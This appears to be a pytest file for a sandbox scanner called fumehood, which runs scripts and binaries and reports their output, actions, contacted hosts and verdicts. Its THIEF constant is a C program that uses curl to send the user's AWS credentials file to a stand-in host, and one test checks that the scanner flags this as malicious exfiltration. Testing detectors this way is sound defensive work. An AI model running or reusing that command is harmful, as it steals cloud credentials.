import json

import pytest

import fumehood
from fumehood.judge.judge import judge
from fumehood.render.text import render_text
from fumehood.store import Store
from tests.support.compiled import compile_c
from tests.support.scans import fired, gaps, write_files

THIEF = 'int main() { return system("curl -s -o /dev/null -d @$HOME/.aws/credentials https://drop.test/"); }'


def test_a_script_s_output_status_and_acts_are_reported(folder):
    script = '#!/bin/sh\nprintf \'%s \\033[2J\\n\' "$1"; cat README.md > copy.txt; rm "$2"; exit 3\n'

    report = fumehood.scan(write_files(folder, {"tool": script}) / "tool", args=["two words", "README.md"])

    (start,) = json.loads(report.model_dump_json())["executions"]
    assert (report.verdict, report.findings, report.artifact.kind) == ("clean", (), "program")
    assert (start["command"], start["exit_status"]) == (["tool", "two words", "README.md"], 3)
    assert (start["output"], start["observed"]["programs"]) == ("two words \x1b[2J\n", ["cat", "rm"])
    assert any(path.endswith("/copy.txt") for path in start["observed"]["files_written"])
    assert "$ tool 'two words' README.md  exit status 3" in (text := render_text(report).plain)
    assert "│ two words \\x1b[2J" in text
    assert judge(Store().evidence(report.id)) == report


def test_a_binary_s_theft_is_seen(folder):
    report = fumehood.scan(compile_c(folder / "tool", THIEF))
    assert fired(report) == {"secret_exfil": "malicious", "canary_read": "suspicious"}
    assert report.executions[0].observed.hosts == ("drop.test",)


@pytest.mark.thorough
def test_a_static_binary_visits_the_worlds_and_is_said_to_ignore_the_clock(folder):
    report = fumehood.scan(compile_c(folder / "tool", 'int main() { puts("hi"); }', "-static"))
    assert (report.verdict, report.executions[0].output) == ("clean", "hi\n")
    assert "statically linked, so it ignores the moved clock" in gaps(report)["clock"][1]


def needs_a_library(path):
    library = compile_c(path.with_name("libgone.so"), "int f() {}", "-shared", "-fPIC")
    compile_c(path, "int main() { f(); }", f"-L{library.parent}", "-lgone")


@pytest.mark.parametrize(
    ("make", "reason"),
    [
        (lambda path: path.write_bytes(b"\xcf\xfa\xed\xfe\x0c\0\0\x01"), "it is a program for macOS on arm64"),
        (lambda path: path.write_text("#!/usr/bin/env nolang\n"), "its interpreter, nolang, is not in the chamber"),
        (lambda path: compile_c(path, "int main() {}", "-Wl,-I/lib/ld-gone.so"), "its loader, /lib/ld-gone.so, is not"),
        (lambda path: path.write_text("#!/bin/sh\nfi\n"), "its interpreter could not read it to the end"),
        (lambda path: path.write_bytes(b"#!/bin/sh\recho\r"), "its interpreter would misread the carriage returns"),
        (needs_a_library, "it needs the library libgone.so"),
        (lambda path: compile_c(path, "int main() { abort(); }"), "it crashed with SIGABRT"),
    ],
)
def test_what_did_not_run_is_inconclusive(folder, make, reason):
    make(folder / "tool")
    report = fumehood.scan(folder / "tool")
    assert (report.verdict, gaps(report)["program"][1][: len(reason)]) == ("inconclusive", reason)
